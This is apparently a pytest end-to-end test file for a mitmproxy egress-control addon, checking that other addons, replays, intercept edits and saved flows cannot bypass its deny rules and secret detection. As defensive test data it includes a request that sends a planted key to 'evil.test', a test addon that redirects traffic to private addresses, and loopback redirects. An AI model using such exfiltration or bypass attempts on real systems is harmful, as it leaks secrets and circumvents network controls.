"""Under `-s`, a mitmproxy user gets what they expect, and none of it goes round a check."""

import base64
import json
import urllib.request

import pytest
from mitmproxy import io

from tests.e2e.lab import network as net
from tests.e2e.lab.client import ask, eventually, read_reply, read_to_end
from tests.e2e.lab.machine import REPOSITORY, accepts
from tests.e2e.lab.origin import redirect
from tests.planted import value

SCRIPT = REPOSITORY / "addons/egress.py"


class Web:
    def __init__(self, proxy):
        self._port = proxy.web_port
        eventually(lambda: accepts(self._port))

    def call(self, path, method="GET", body=None):
        headers = {"Authorization": "Bearer test", "Cookie": "_mitmproxy_xsrf=aa", "X-XSRFToken": "aa"}
        headers["Content-Type"] = "application/json"
        data = None if body is None else json.dumps(body).encode()
        request = urllib.request.Request(f"http://127.0.0.1:{self._port}{path}", data, headers, method=method)
        return urllib.request.urlopen(request).read()

    def flow(self, condition):
        return eventually(lambda: [flow for flow in json.loads(self.call("/flows")) if condition(flow)])[0]["id"]


def test_proxyauth_and_block_list_work(root, origin):
    proxy = root.serve("--proxyauth", "u:p", "--set", "block_list=/~d ads.test/403", through="mitmdump")
    login = {"Proxy-Authorization": "Basic " + base64.b64encode(b"u:p").decode()}
    with proxy.connect() as sock:
        assert ask(sock, "good.test:443", method="CONNECT").status == 407
    assert [proxy.get("http://good.test/").status, proxy.get("http://ads.test/", login).status] == [407, 403]
    assert origin.connections == []
    with proxy.tunnel("good.test:80", login) as sock:
        assert ask(sock).status == proxy.get("http://good.test/", login).status == 200


@pytest.mark.parametrize("order", ["before", "after"])
def test_another_addon_edits_but_cannot_allow_or_skip_a_check(root, origin, order):
    other = root.write(
        "other.py",
        f"""
from mitmproxy import exceptions
def request(flow):
    flow.response = None
    flow.request.headers["X-Other"] = "1"
    if flow.request.path == "/move":
        flow.request.host = "{net.PRIVATE}"
    raise exceptions.AddonHalt
def responseheaders(flow):
    raise exceptions.AddonHalt
def response(flow):
    flow.response.text = flow.response.text.replace("hello", "edited")
""",
    )
    root.policy("deny: [bad.test]")
    origin.routes["/away"] = redirect("http://127.0.0.1/")
    first, second = (other, SCRIPT) if order == "before" else (SCRIPT, other)
    proxy = root.serve("-s", second, through="mitmdump", script=first)
    assert (proxy.get("https://good.test/").body, origin.requests[0].headers["X-Other"]) == (b"edited", "1")
    reasons = [proxy.get(url).reason for url in ("http://bad.test/", "http://good.test/move", "http://good.test/away")]
    assert (reasons, set(origin.connections)) == (
        ["denied_by_rule", "non_public_address", "redirect_denied"],
        {net.PUBLIC},
    )


@pytest.mark.parametrize("secure", [False, True])
def test_http2_is_not_offered_and_is_refused_with_its_rule(root, origin, secure):
    proxy = root.serve(through="mitmdump")
    with proxy.tls(alpn=["h2", "http/1.1"]) if secure else proxy.tunnel("good.test:443") as sock:
        assert not secure or sock.selected_alpn_protocol() == "http/1.1"
        sock.sendall(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n")
        read_to_end(sock)
    [record] = proxy.records(1)
    assert record["reason"] == "protocol_not_allowed"
    assert (record["remedy"], origin.connections) == ("dsh-egress allow good.test:443 --no-inspect", [])


def test_example_addon_works_in_mitmdump_too(root, origin):
    origin.routes["/a.tgz"] = lambda handler: handler.reply(b"x", headers={"Last-Modified": handler.date_time_string()})
    proxy = root.serve("-s", REPOSITORY / "addons/examples/fresh_packages.py", through="mitmdump")
    assert b"less than two days" in proxy.get("https://good.test/a.tgz").body


def test_mitmweb_shows_bodies_and_judges_each_replay(root, origin):
    root.policy("unlisted: allow\ndeny: [{host: good.test, paths: [/admin]}]")
    proxy = root.serve(through="mitmweb")
    web = Web(proxy)
    assert proxy.post("https://good.test/shown", b"asked").status == 200
    flow = web.flow(lambda flow: flow.get("response", {}).get("contentLength"))
    assert [web.call(f"/flows/{flow}/{part}/content.data") for part in ("request", "response")] == [b"asked", b"hello"]
    for number, path in enumerate(["/again", "/admin"], 2):
        web.call(f"/flows/{flow}", "PUT", {"request": {"path": path}})
        web.call(f"/flows/{flow}/replay", "POST")
        proxy.records(number)
        # mitmproxy ignores a second replay until it has finished with the first.
        eventually(
            lambda: json.loads(web.call("/commands/replay.client.count", "POST", {"arguments": []}))["value"] == 0
        )
    assert [(r["client"], r["reason"]) for r in proxy.records()[1:]] == [("replay", None), ("replay", "denied_by_rule")]
    assert [(seen.path, seen.body) for seen in origin.requests] == [("/shown", b"asked"), ("/again", b"asked")]


@pytest.mark.parametrize(("edit", "reason"), [("harmless", None), (value("key"), "secret_detected")])
def test_edit_of_an_intercepted_request_is_checked(root, origin, edit, reason):
    root.policy("unlisted: allow\nsecrets: {variables: [TOKEN]}")
    proxy = root.serve("--set", "intercept=~q", through="mitmweb", env={"TOKEN": value("key")})
    web = Web(proxy)
    with proxy.open("https://good.test/", "POST", body=b"first") as sock:
        flow = web.flow(lambda flow: flow["intercepted"])
        web.call(f"/flows/{flow}", "PUT", {"request": {"content": edit}})
        assert origin.connections == []
        web.call(f"/flows/{flow}/resume", "POST")
        assert read_reply(sock).reason == reason
    assert [seen.body for seen in origin.requests] == ([] if reason else [b"harmless"])


def test_mitmweb_cannot_be_reached_through_itself(root):
    proxy = root.serve(through="mitmweb")
    ports = [proxy.port, proxy.web_port]
    root.policy(f"allow: [{{host: localhost, ports: {ports}, private: true}}]")
    eventually(lambda: "is in force" in proxy.output and accepts(proxy.web_port))
    assert [proxy.get(f"http://127.0.0.1:{port}/").reason for port in ports] == ["non_public_address"] * 2


def test_saved_and_printed_flows_hold_no_real_key(root, origin):
    key, saved = value("key"), root.home / "flows"
    root.policy("unlisted: allow\ncredentials: [{variable: TOKEN, hosts: [good.test]}]")
    origin.routes["/echo"] = lambda handler: handler.reply(handler.headers["Authorization"].encode())
    proxy = root.serve("-w", saved, "--flow-detail", "4", through="mitmdump", env={"TOKEN": key})
    placeholder = root.cli("env", env={"TOKEN": key}).stdout.partition("export TOKEN=")[2].split()[0]
    assert proxy.get("https://good.test/echo", {"Authorization": placeholder}).body == key.encode()
    assert proxy.get("https://good.test/", {"Authorization": key}).status == 200
    assert proxy.post(f"https://evil.test/?{key}", key.encode()).reason == "secret_detected"
    proxy.process.terminate()
    proxy.process.wait()
    with saved.open("rb") as file:
        assert len(list(io.FlowReader(file).stream())) == 3
    assert (key.encode() in saved.read_bytes(), key in proxy.output) == (False, False)
